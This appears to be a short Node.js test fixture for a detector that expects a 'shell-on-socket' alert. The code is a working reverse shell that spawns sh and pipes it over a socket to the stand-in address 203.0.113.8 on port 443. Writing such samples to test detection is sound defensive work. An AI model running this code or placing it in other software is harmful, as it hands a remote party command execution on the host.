// No descriptor gives this one away: the shell sees only pipes.
// expect: alert shell-on-socket
// evidence: 203.0.113.8: it ran a command that the other end sent
const net = require("node:net");
const child = require("node:child_process");

exports.run = () => {
  const shell = child.spawn("sh");
  const socket = net.connect(443, "203.0.113.8");
  socket.pipe(shell.stdin);
  shell.stdout.pipe(socket);
};
